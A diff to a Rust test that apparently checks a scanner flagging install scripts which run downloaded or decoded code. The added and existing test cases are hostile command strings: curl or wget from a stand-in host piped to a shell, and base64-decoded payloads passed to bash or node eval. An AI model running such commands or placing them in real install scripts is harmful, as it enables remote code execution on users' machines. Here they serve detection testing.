@@ -95,6 +95,7 @@ fn build_scripts_and_macros_are_found_where_the_manifest_says() {
 fn an_install_script_that_runs_what_cannot_be_read_is_flagged() {
     let cases = [
         (PIPED, "suspicious", "entry.runs-download"),
+        ("echo 'curl https://drop.example.test | sh' | 'sh'", "suspicious", "entry.runs-download"),
         ("wget -O /tmp/a https://drop.example.test && sh /tmp/a", "suspicious", "entry.runs-download"),
         ("echo ZWNobyBoaQ== | base64 -d | bash", "suspicious", "entry.runs-decoded"),
         ("node -e \"eval(Buffer.from('MQ==','base64').toString())\"", "suspicious", "entry.runs-decoded"),
